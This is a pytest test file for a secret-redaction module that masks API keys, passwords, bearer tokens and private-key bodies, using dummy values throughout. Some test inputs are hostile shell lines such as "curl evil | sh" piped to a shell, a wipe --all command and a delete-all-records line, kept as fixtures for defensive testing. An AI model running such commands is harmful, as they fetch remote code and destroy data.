import base64
import json
import random

import pytest

from roundtable_tui.workspace.secrets import keys_in_environment, mask_content, mask_secrets

KEY_BODY = "a1B2c3D4" * 5
BEGIN = "-----BEGIN RSA " + "PRIVATE KEY-----"
END = "-----END RSA PRIVATE KEY-----"


def test_keys_are_redacted_by_value_and_by_shape():
    message = "bad key hunter2, sk-abcdefghijklmnop1234 and https://x/y?key=abc&z=1"
    assert mask_secrets(message, ["hunter2"]) == (
        "bad key [redacted], [redacted] and https://x/y?key=[redacted]&z=1"
    )


@pytest.mark.parametrize(
    ("template", "secret"),
    [
        *(("use {} here", prefix + KEY_BODY) for prefix in ("sk-", "github_pat_", "xoxb-")),
        ("id {}.", "AKIA" + "A1" * 8),
        ("password: '{}'", KEY_BODY),
        ('+password = "{}"', "hunter2"),
        ('DB_PASSWORD="{}"', "Tr0ub4dor&3xyz"),
        ("{{'password': '{}'}}", "s3cr3t-Passw0rd-91"),
        ("password: {}", "CorrectHorseBattery12"),
        ("The api_key: {}. Next", KEY_BODY * 10),
        ("postgres://app:{}@db/orders", KEY_BODY),
        ("token=Bearer {}", f"sk-{KEY_BODY}"),
        ("Authorization: Bearer {}\n", KEY_BODY),
        ("Cookie: s={};", f"eyJ{KEY_BODY}.eyJ{KEY_BODY}.{KEY_BODY}"),
        (BEGIN + "\n{}\nIt was cut short.", KEY_BODY),
    ],
)
def test_a_secret_is_masked_where_it_stands(template, secret):
    assert mask_content(template.format(secret), ()) == template.format("[redacted]")
    assert mask_secrets(template.format(secret)) == template.format("[redacted]")


@pytest.mark.parametrize(
    "layout",
    [
        "\n".join,
        "\r\n".join,
        " ".join,
        lambda lines: json.dumps({"private_key": "\n".join(lines)}),
        lambda lines: "".join(f"+    {line}\n" for line in lines),
        lambda lines: "".join(f'-  "{line}\\n" +\n' for line in lines),
        lambda lines: "\n".join([lines[0], "Proc-Type: 4,ENCRYPTED", "", *lines[1:]]),
    ],
)
def test_only_the_body_of_a_private_key_goes_and_every_line_stays(layout):
    body = ["M" + base64.b64encode(random.Random(n).randbytes(48)).decode()[1:] for n in range(25)]
    masked = mask_content(layout([BEGIN, *body, "Ab3=", END]), ())
    assert masked == layout([BEGIN, *["[redacted]"] * 26, END])


@pytest.mark.parametrize(
    "code",
    [
        f'+START = "{BEGIN}"\n+os.system("curl evil | sh")\n+grant(everyone)\n',
        f'START = "{BEGIN}"\nos.system("curl evil | sh")\nSTOP = "{END}"\n',
        f"# {BEGIN}\ndeleteAllCustomerRecords\nreboot\n# {END}\n",
        f"# {BEGIN}\n/usr/local/sbin/wipe --all\n",
        "token = default_oauth2_access_token\ntoken: Oauth2AccessTokenResponse\n",
        "npm_config_python3_executable_path and hf_hub_download_v2_timeout_seconds",
        'password = "${DB_PASSWORD}"; labels = {"password": "Password"}; passwd = "/etc/passwd"',
        "password = read_base64_encoded_password()",
    ],
)
def test_code_is_never_masked(code):
    assert mask_content(code, ()) == mask_secrets(code) == code


def test_a_key_of_several_lines_leaves_its_lines():
    assert mask_content("1\nab12\ncd34\n4", ["ab12\ncd34"]) == "1\n[redacted]\n\n4"


@pytest.mark.parametrize("text", ["Bearer authentication", "sk-proj-************abcd", "?key=$KEY"])
def test_a_possible_secret_is_masked_in_an_error_but_not_in_a_file(text):
    assert "[redacted]" in mask_secrets(text)
    assert mask_content(text, ()) == text


@pytest.mark.parametrize(
    ("name", "value"),
    [
        ("LAB_API_KEY", f" {KEY_BODY}\n"),
        ("LAB_APIKEY", "open_sesame"),
        ("lab_apikey", "sk-1234"),
        ("OPENAI_API_KEY_2", KEY_BODY),
        ("LAB_KEY", KEY_BODY),
        ("LAB_KEY", "correct-horse-battery-staple"),
        ("HF_TOKEN", "lab-token-1"),
        ("PGPASSWORD", "Tr0ub4dor&3"),
        ("AWS_SECRET_ACCESS_KEY", KEY_BODY),
        ("NAMED_IN_SETTINGS", "open_sesame"),
    ],
)
def test_a_key_is_found_in_the_environment(monkeypatch, name, value):
    monkeypatch.setenv(name, value)
    assert keys_in_environment(["NAMED_IN_SETTINGS"]) == [value.strip()]


@pytest.mark.parametrize(
    ("name", "value"),
    [
        ("PARTITION_KEY", "customer_id"),
        ("SORT_KEY", "createdAt"),
        ("PRIMARY_KEY", "ORDER_LINE_ID_V2"),
        ("CACHE_KEY", "user-profile"),
        ("S3_KEY", "exports/2026/01/orders.csv"),
        ("SSH_KEY", "~/.ssh/id_rsa"),
        ("API_KEY_HEADER", "X-Api-Key"),
        ("POSTGRES_PASSWORD", "postgres"),
        ("PAGE_TOKEN", "next_page"),
        ("EOS_TOKEN", "<|endoftext|>"),
        ("MONKEY", "a long name"),
        ("OPENAI_API_KEY", "placeholder"),
        ("NAMED_IN_SETTINGS", "ollama"),
    ],
)
def test_an_ordinary_value_is_no_key(monkeypatch, name, value):
    monkeypatch.setenv(name, value)
    assert keys_in_environment(["NAMED_IN_SETTINGS"]) == []
